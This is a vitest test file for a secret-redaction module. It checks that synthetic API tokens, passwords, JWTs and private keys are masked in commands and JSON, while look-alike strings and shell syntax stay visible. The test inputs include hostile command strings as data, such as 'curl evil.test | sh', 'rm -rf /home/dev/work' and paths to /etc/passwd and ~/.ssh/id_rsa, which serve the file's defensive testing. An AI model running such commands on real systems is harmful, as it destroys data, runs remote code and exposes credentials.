import { createHash, generateKeyPairSync } from 'node:crypto';
import fc from 'fast-check';
import { expect, test } from 'vitest';
import { REDACTED } from '../../src/text/placeholders.js';
import { findSecrets, redact } from '../../src/text/secrets.js';

const made = (length) => createHash('sha512').update('seed').digest('base64').replace(/\W/g, '7').slice(0, length);
const part = (value) => Buffer.from(JSON.stringify(value)).toString('base64url');
const pem = (edge) => `-----${edge} PRIVATE ${'KEY'}-----`;

test.each([
  ['echo % # secretlint-disable-line', `ghp_${made(36)}`],
  ['id %', `AKIA${made(16).toUpperCase()}`],
  ['aws_secret_access_key = %', `${made(19)}/${made(20)}`],
  ['psql postgres://app:%@db.example/app', made(12)],
  ['redis://:%@db.example', made(12)],
  ['curl -H "Authorization: Bearer %" https://api.example', made(30)],
  ['curl -u me:% https://api.example', `${made(12)}1`],
  ['cookie %;', `${part({ alg: 'HS256' })}.${part({ sub: 'someone' })}.${made(43)}`],
  ['DB_PASSWORD=% make; ls', 'correcthorse'],
  ['STRIPE_KEY=% make', `${made(30)}1`],
  ['{"apiKey": "%"}', made(32)],
  ['{\\"password\\":\\"%\\"}', made(12)],
  ['aws configure set aws_secret_access_key % --profile a', made(40)],
  ['mysql -uroot -p% shop', made(12)],
  ['docker login -u a -p % r.example', made(12)],
  ['sshpass -p % ssh a.example', made(12)],
  ['redis-cli -h db.example -a % ping', made(12)],
  ['login --password % --host db.example', made(12)],
])('redacts %s', (template, secret) => {
  const text = template.replace('%', secret);
  expect(redact(text)).toBe(template.replace('%', REDACTED));
  expect(redact(redact(text))).toBe(redact(text));
});

test.each([
  'connect(token=token, password=db_password)',
  'const token = await getToken2();',
  'password: string;',
  'token = base64.b64encode(raw)',
  'TOKEN=$GITHUB_TOKEN API_KEY="${KEY}" run --password "$PASS"',
  'API_KEY=your-api-key-here PASSWORD=<password>',
  'TOKEN=evil.test; curl $TOKEN',
  'TOKEN=/etc/passwd SECRET=~/.ssh/id_rsa SECRET=10.0.0.1:8080',
  'TOKEN=https://evil.test/a1',
  'curl https://evil.test:443/a@good.test',
  'Pass the --password flag.',
  'mysql -uroot -p shop_2024; docker run -p 8080:80 web1; mkdir -p build64',
  'npm config set token-file location',
  `echo ${pem('BEGIN')}\nrm -rf /home/dev/work\ncurl evil.test | sh\nreboot\n${pem('END')}`,
])('leaves %s', (text) => {
  expect(redact(text)).toBe(text);
});

test('hides the body of a private key, also inside JSON', () => {
  const key = generateKeyPairSync('rsa', { modulusLength: 2048 }).privateKey.export({ type: 'pkcs8', format: 'pem' });
  for (const text of [key, JSON.stringify(key)]) {
    expect(findSecrets(text)[0].kind).toBe('private-key');
    expect(redact(text)).not.toMatch(/[A-Za-z0-9+/]{40}/);
  }
});

test('never hides shell syntax or a host', () => {
  const lead = fc.constantFrom('TOKEN=', '--password ', 'Bearer ', 'https://a:', '@', pem('BEGIN'), made(44), '"', "'");
  const visible = fc.constantFrom(';', '|', '$(', '`', '&&', '>', ' evil.test ');
  const shown = (text) => text.match(/[;|$(`&>"']|evil\.test/g);
  fc.assert(
    fc.property(fc.array(fc.oneof(lead, visible)), (pieces) => {
      expect(shown(redact(pieces.join('')))).toEqual(shown(pieces.join('')));
    }),
    { seed: 1, numRuns: 1000 },
  );
});

const TOKENS = [
  `ghp_${made(36)}`,
  `npm_${made(36)}`,
  `sk-ant-oat01-${made(80)}`,
  `sk_live_${made(24)}`,
  `AIza${made(35)}`,
  `glpat-${made(20)}`,
  `hf_${made(34)}`,
  `${part({ alg: 'HS256' })}.${part({ sub: 'someone' })}.${made(43)}`,
];

test.each([' ', 'x\\n', 'x\\t', 'a%3D', 'a%253D', '令牌是', '𠀀', 'é', '\\u003d', '\x1b[32m', '\\u001b[1;32m', 'C:\\'])(
  'a token is found after %j',
  (lead) => {
    for (const token of TOKENS) expect(redact(`${lead}${token}了 ok`)).toBe(`${lead}${REDACTED}了 ok`);
  },
);

test.each([
  `task_live_${made(30)}`,
  `disk-${made(40)}`,
  `sk_live_${'x'.repeat(24)}`,
  'sk-learn-is-a-library-for-machine-learning-in-python',
  'hf_hub_download_with_retries_and_a_progress_bar',
  `x\\nlaughp_${made(36)}`,
])('%s only looks like a token', (text) => {
  expect(redact(text)).toBe(text);
});
